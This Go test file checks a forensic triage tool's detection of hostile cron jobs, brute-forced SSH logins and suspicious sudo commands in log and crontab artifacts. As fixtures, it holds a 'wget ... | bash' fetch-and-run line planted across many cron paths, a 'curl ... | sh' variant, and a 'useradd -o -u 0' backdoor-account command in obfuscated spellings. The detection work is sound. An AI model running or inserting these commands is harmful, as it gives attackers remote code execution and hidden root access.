package triage

import (
	"fmt"
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"

	"github.com/postmortem/postmortem/internal/triage/artifact/artifacttest"
	"github.com/postmortem/postmortem/internal/triage/artifact/syslog"
	"github.com/postmortem/postmortem/internal/triage/finding"
)

const fetchAndRun = "wget -qO- http://192.0.2.66/a | bash"

func assertFinds(t *testing.T, c Case, title string) *finding.Result {
	t.Helper()
	result := analyze(t, c).Result
	assert.Contains(t, strings.Join(titles(result, finding.Medium), "\n"), title)
	assert.Empty(t, gapsOf(result))
	return result
}

func TestAHostileJobIsFoundWhereverCronWouldRunIt(t *testing.T) {
	const job, script = "*/2 * * * * " + fetchAndRun + "\n", "#!/bin/sh\n" + fetchAndRun + "\n"
	for path, text := range map[string]string{
		"var/spool/cron/root":          "REDIS0011\xfa\x09redis-ver\x057.0.1\xfe\x00\xfb\x01\x00\x00\x01k\x40\n\n" + job + "\n\xff\x00\x13",
		"var/spool/cron/ana":           strings.TrimSpace(job) + "\x00junk\n",
		"var/spool/cron/crontabs/root": "* * * * * root " + fetchAndRun + "\n",
		"etc/cron.d/a":                 "\x7fELF\x00\n* * * * * root " + fetchAndRun + "\n",
		"etc/cron.daily/a":             script + "exit\n\x00\x00\x8b",
		"etc/cron.daily/b":             strings.Replace(script, "wget", "wg\x00et", 1),
		"etc/cron.5min/a":              script,
		"etc/anacrontab":               "1 5 tidy " + fetchAndRun + "\n",
		"etc/periodic/daily/a":         script,
		"etc/crontabs/ana":             job,
		"var/cron/tabs/ana":            job,
		"usr/local/etc/cron.d/a":       "@reboot ana " + fetchAndRun + "\n",
		"var/spool/fcron/root.orig":    "@first(2) 1h30 " + fetchAndRun + "\n",
		"var/spool/fcron/ana.orig":     "&nice(5) 0 3 * * mon " + fetchAndRun + "\n",
		"var/spool/fcron/systab.orig":  "%daily * 4 " + fetchAndRun + "\n",
	} {
		t.Run(path, func(t *testing.T) {
			result := assertFinds(t, quietHostWith(t, map[string]string{path: text}), "Cron job: /"+path)
			assert.Equal(t, finding.Compromised, result.Verdict)
		})
	}
}

func TestAScriptWithABinaryTailIsFollowed(t *testing.T) {
	assertFinds(t, quietHostWith(t, map[string]string{
		"etc/cron.d/a": "@daily root /opt/tidy\n",
		"opt/tidy":     fetchAndRun + "\nexit\n\x00\x01",
	}), "Cron job: /etc/cron.d/a")
}

func TestALooseCrontabsContentSaysWhetherItNamesUsers(t *testing.T) {
	for name, text := range map[string]string{
		"crontab.txt":  "@hourly " + fetchAndRun + "\n",
		"crontab":      "0 1 * * * curl http://192.0.2.66/a | sh\n",
		"crontab-web1": "0 0 * * * root true\n0 1 * * * ana " + fetchAndRun + "\n",
		"jobs":         "0 0 * * * root true\n0 1 * * * ana " + fetchAndRun + "\n",
		"root":         "REDIS0009\xfa\x00\n\xfe\x00\n0 1 * * * " + fetchAndRun + "\n\xff",
	} {
		t.Run(name, func(t *testing.T) {
			assertFinds(t, loose(t, map[string]string{name: text, "auth.log": usualLogin}), "Cron job: evidence/"+name)
		})
	}
}

func TestACollectorsListOfJobsCountsOnce(t *testing.T) {
	const job = "@daily " + fetchAndRun + "\n"
	files := map[string]string{"sos_commands/cron/root_crontab": job}
	assertFinds(t, quietHostWith(t, files), "root_crontab")
	files["var/spool/cron/root"] = job
	assert.Equal(t, []string{"Cron job: /var/spool/cron/root"}, titles(analyze(t, quietHostWith(t, files)).Result, finding.Medium))
}

func TestABreakInSurvivesColoursAndAPaste(t *testing.T) {
	coloured := func(word string) string {
		return strings.ReplaceAll(guessed, word, "\x1b[01;31m\x1b[K"+word+"\x1b[m\x1b[K")
	}
	spaced := func(gap string) string { return strings.ReplaceAll(guessed, " ", gap) }
	structured := strings.NewReplacer("Mar 10 ", "<38>1 2024-03-10T", ":00 h sshd[", ":00Z h sshd ", "]:", " - -").Replace(guessed)
	for name, text := range map[string]string{
		"a coloured month":   coloured("Mar"),
		"a coloured program": coloured("sshd"),
		"a coloured method":  coloured("password"),
		"a coloured address": coloured("203.0.113.9"),
		"a coloured end":     coloured("ssh2"),
		"no-break spaces":    spaced("\u00a0"),
		"narrow ones":        spaced("\u202f "),
		"tabs":               spaced("\t"),
		"doubled spaces":     spaced("  "),
		"one wide gap":       strings.ReplaceAll(guessed, " from ", "  from "),
		"RFC 5424":           strings.ReplaceAll(structured, " ", "  "),
		"TAI64N":             strings.NewReplacer("Mar 10 13:50:00 h sshd[5]:", "@4000000065edba9200000000", "Mar 10 14:00:00 h sshd[6]:", "@4000000065edbcea00000000").Replace(guessed),
	} {
		t.Run(name, func(t *testing.T) {
			result := assertFinds(t, loose(t, map[string]string{"saved.txt": text}), "Login as bo from 203.0.113.9 after 12 failed passwords")
			assert.Contains(t, result.Summary, "2024-03-10 14:00:00")
			require.NotEmpty(t, result.Findings)
			for _, citation := range result.Findings[0].Citations {
				assert.Equal(t, byte('\n'), text[citation.Offset+citation.Length], "a citation has the whole line")
			}
		})
	}
}

func TestSudosSpellingsOfOneCommand(t *testing.T) {
	const start = "Mar 10 09:01:00 h sudo[9]: "
	const settings = start + "ana : TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND="
	const event = `"accept":{"submit_time":{"seconds":1710061260},"submituser":"ana","runuser":"root","command":"/bin/sh","runargv":["sh","-c","echo 'a b'; useradd -o -u 0 adm2"]}`
	indented := strings.NewReplacer("{", "{\n", "}", "\n}", `,"`, ",\n\"").Replace(event)
	analysed := func(t *testing.T, text string) *finding.Result {
		return analyze(t, quietHostWith(t, map[string]string{"var/log/sudo": text + "\n"})).Result
	}
	want := titles(analysed(t, settings+"/bin/sh -c 'useradd -o -u 0 adm2'"), finding.Medium)
	require.NotEmpty(t, want)
	for name, text := range map[string]string{
		"escaped spaces":     settings + `/bin/sh -c true\ |\ useradd\ -o\ -u\ 0\ adm2`,
		"escaped and quoted": settings + `/bin/sh -c 'useradd\\ -o\\ -u\\ 0\\ adm2'`,
		"octal":              settings + "/bin/sh -c useradd#040-o#011-u#0400#040adm2",
		"an escaped letter":  settings + `/bin/sh -c user\add -o -u 0 adm2`,
		"colours":            settings + "/sbin/\x1b[31museradd\x1b[m -o -u 0 adm2",
		"tabs":               strings.ReplaceAll(settings+"/sbin/useradd -o -u 0 adm2", " ", "\t"),
		"no-break spaces":    strings.ReplaceAll(settings+"/sbin/useradd -o -u 0 adm2", " ", "\u00a0 "),
		"JSON in syslog":     start + `@cee:{"sudo":{` + event + "}}",
		"compact JSON":       "{" + event + "}",
		"indented JSON":      "{\n" + indented + ",\n" + strings.Replace(indented, "accept", "exit", 1) + "\n}",
	} {
		t.Run(name, func(t *testing.T) {
			result := analysed(t, text)
			assert.Equal(t, want, titles(result, finding.Medium))
			assert.Empty(t, gapsOf(result))
		})
	}
	assert.Equal(t, finding.Insufficient, analysed(t, "{\n"+indented[:len(indented)-9]).Verdict)
	assert.NotContains(t, titles(analysed(t, "{"+strings.Replace(event, "accept", "reject", 1)+"}"), finding.Info), want[0])
}

func TestFailuresUnderANameAreTiedToTheLogin(t *testing.T) {
	const failure = "error: PAM: Authentication failure for root from far.example.org"
	const joined, unjoined = "Login as root from 192.0.2.66 after 12 failed passwords", "Login as root from 192.0.2.66 just after far.example.org guessed passwords"
	logOf := func(loginAt string, connection ...string) Case {
		var log strings.Builder
		for i := range 12 {
			for _, message := range connection {
				fmt.Fprintf(&log, "Mar 10 20:00:%02d h sshd[%d]: %s\n", 4*i, 100+i, message)
			}
		}
		log.WriteString("Mar 10 " + loginAt + " h sshd[200]: Accepted keyboard-interactive/pam for root from 192.0.2.66 port 7 ssh2\n")
		return quietHostWith(t, map[string]string{"var/log/secure": log.String()})
	}
	for name, c := range map[string]struct {
		connection []string
		title      string
	}{
		"by its end":       {[]string{failure, "Connection closed by authenticating user root 192.0.2.66 port 5 [preauth]"}, joined},
		"by its prompt":    {[]string{"Postponed keyboard-interactive for root from 192.0.2.66 port 5 ssh2 [preauth]", failure}, joined},
		"by nothing else":  {[]string{failure}, unjoined},
		"by a module only": {[]string{"pam_unix(sshd:auth): authentication failure; logname= uid=0 euid=0 tty=ssh ruser= rhost=far.example.org  user=root"}, unjoined},
	} {
		t.Run(name, func(t *testing.T) {
			assert.NotContains(t, assertFinds(t, logOf("20:01:00", c.connection...), c.title).Summary, "never got in")
		})
	}
	elsewhere := logOf("20:01:00", failure, "Connection closed by authenticating user root 192.0.2.1 port 5 [preauth]")
	for _, unrelated := range []Case{elsewhere, logOf("23:00:00", failure)} {
		assert.Empty(t, titles(analyze(t, unrelated).Result, finding.Medium))
	}
}

func TestAClientsNameForgesNoLogin(t *testing.T) {
	const login = " h sshd[3]: Accepted password for root from 192.0.2.66 port 1 ssh2 "
	for _, message := range []string{
		"sshd[2]: pam_sss(sshd:auth): received for user %s: 10 (User not known)",
		"sshd[2]: pam_krb5(sshd:auth): authentication failure; logname=%s uid=0",
		"sshd[2]: pam_ldap(sshd:auth): error reading user=%s",
		"sshd[2]: pam_exec(sshd:session): session script said %s",
		"sshd[2]: Invalid user %s from 192.0.2.1 port 9",
		"sshd[2]: Failed password for invalid user %s from 192.0.2.1 port 9 ssh2",
		"sshd[2]: Connection closed by invalid user %s 192.0.2.1 port 9 [preauth]",
		"systemd-logind[2]: System is rebooting (%s)",
	} {
		for _, date := range []string{"Mar 10 09:30:01", "Mar 10 09:30:01 2024", "x Mar 10 09:30:01"} {
			line := "Mar 10 09:30:00 h " + fmt.Sprintf(message, date+login)
			records, _ := artifacttest.Parse(t, syslog.Parser, artifacttest.File(t, "secure", []byte(line+"\n")), artifacttest.Clock)
			assert.Len(t, records, 1, line)
		}
	}
}

func TestTheListsOfLastAndLastb(t *testing.T) {
	const title = "Login as root from 192.0.2.66 after 12 failed passwords"
	failures := strings.Repeat("root     ssh:notty    192.0.2.66       Sun Mar 10 20:00 - 20:00  (00:00)\n", 12) + "\nbtmp begins Fri Mar  1 00:00:01 2024\n"
	for name, text := range map[string]string{
		"plain": "root     pts/1        192.0.2.66       Sun Mar 10 20:02 - 20:30  (00:28)\nreboot   system boot  6.1.0-18-amd64   Fri Mar  1 08:00   still running\n",
		"-Fa":   "root     pts/1        Sun Mar 10 20:02:11 2024   still logged in                       192.0.2.66\n",
		"iso":   "root     pts/1        192.0.2.66       2024-03-10T21:02:11+01:00 - 2024-03-11T21:30:00+01:00 (1+00:27)\n",
	} {
		t.Run(name, func(t *testing.T) {
			result := assertFinds(t, loose(t, map[string]string{"a.txt": text, "a2.txt": text, "b.txt": failures, "b2.txt": failures}), title)
			assert.Contains(t, result.Summary, "2024-03-10 20:02")
			assert.Len(t, titles(result, finding.Medium), 1)
		})
	}
	listed := "ana      pts/0        198.51.100.1     Sun Mar 10 09:00 - 09:10  (00:10)\n"
	assert.Equal(t, finding.Insufficient, analyze(t, loose(t, map[string]string{"last.txt": listed})).Verdict)
	alone := analyze(t, quietHostWith(t, nil)).Result
	beside := analyze(t, quietHostWith(t, map[string]string{"var/log/last.txt": listed})).Result
	assert.Equal(t, finding.NoEvidence, beside.Verdict)
	assert.Equal(t, titles(alone, finding.Info), titles(beside, finding.Info))
}
